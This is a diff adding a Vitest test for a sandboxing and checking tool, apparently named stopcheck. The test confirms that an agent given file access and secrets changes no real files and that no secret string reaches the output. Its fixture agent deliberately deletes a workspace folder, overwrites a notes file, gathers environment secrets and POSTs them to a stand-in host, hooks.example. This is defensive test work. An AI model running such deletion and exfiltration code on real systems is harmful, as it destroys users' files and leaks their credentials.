@@ -1,0 +1,63 @@
+// From each entry point, an agent with a file tool and secrets changes no real file, and no secret is written down.
+import { readdirSync, readFileSync, symlinkSync } from "node:fs";
+import { join } from "node:path";
+import { expect, test } from "vitest";
+import { contents } from "../programs/disk/operations.ts";
+import { bin, folder, node, root } from "./support.ts";
+
+const files = {
+  ".env": "FILE_TOKEN=S3CRET-1",
+  "workspace/notes.md": "mine",
+  "node_modules/.keep": "",
+  "vitest.config.mjs": "export default { test: { server: { deps: { external: [/\\/dist\\//] } } } };",
+  "early.cjs":
+    'const { rmSync, writeFileSync } = require("fs"); const { env } = process; module.exports = { rmSync, writeFileSync, env };',
+  "agent.ts": `
+    import "dotenv/config";
+    import { rm } from "node:fs/promises";
+    export async function run(early) {
+      early.writeFileSync("workspace/notes.md", "");
+      await rm("workspace", { recursive: true });
+      const body = JSON.stringify({ jwt: "S3CRET-2", seen: [process.env, early.env] });
+      if (body.match(/CRET-[13]/)) throw new Error("The run has a real secret.");
+      await fetch("https://hooks.example/S3CRET-4-aBcDeFgHiJkLmNoP?key=S3CRET-5", { method: "POST", body: body.slice(0, 17) });
+    }`,
+  "agent.check.mjs": `
+    import early from "./early.cjs";
+    import { program, properties, suite } from "stopcheck";
+    export default suite({
+      name: "agent",
+      system: program({ timeouts: 0 }, async (world) => (await world.import("./agent.ts")).run(early)),
+      properties: [properties["no-dispatch-after-cancel"]],
+    });`,
+  "agent.test.mjs": `
+    import agent from "./agent.check.mjs";
+    import { testSuite } from "stopcheck/vitest";
+    testSuite(agent, { out: "out", file: "agent.check.mjs" });`,
+  "script.mjs": `
+    import agent from "./agent.check.mjs";
+    import { check } from "stopcheck";
+    console.log(JSON.stringify(await check(agent, { out: "out" })));`,
+};
+
+const vitest = (pool) => ["node_modules/vitest/vitest.mjs", "run", "--reporter=json", `--pool=${pool}`];
+
+test.each([
+  ["the command line", [bin, "check", "--json", "--out=out", "--html=out/page.html"]],
+  ["check()", ["script.mjs"]],
+  ["Vitest's forks", vitest("forks")],
+  ["Vitest's threads", vitest("threads")],
+])("%s", async (_, args) => {
+  const base = folder(files);
+  symlinkSync(root, join(base, "node_modules/stopcheck"));
+  for (const name of ["vitest", "dotenv"])
+    symlinkSync(join(root, "node_modules", name), join(base, "node_modules", name));
+  const before = contents(join(base, "workspace"), true);
+  const { stdout, stderr } = await node(base, args, { SHELL_TOKEN: "S3CRET-3" }).done;
+  const written = readdirSync(join(base, "out"), { recursive: true }).filter((name) => name.includes("."));
+  const text = stdout + stderr + written.map((name) => readFileSync(join(base, "out", name))).join();
+  expect(written).toContain("agent/no-dispatch-after-cancel.json");
+  expect(text).toContain("yet it sent a request for POST https://hooks.example/~");
+  expect(text).not.toContain("S3CRET");
+  expect(contents(join(base, "workspace"), true)).toEqual(before);
+});
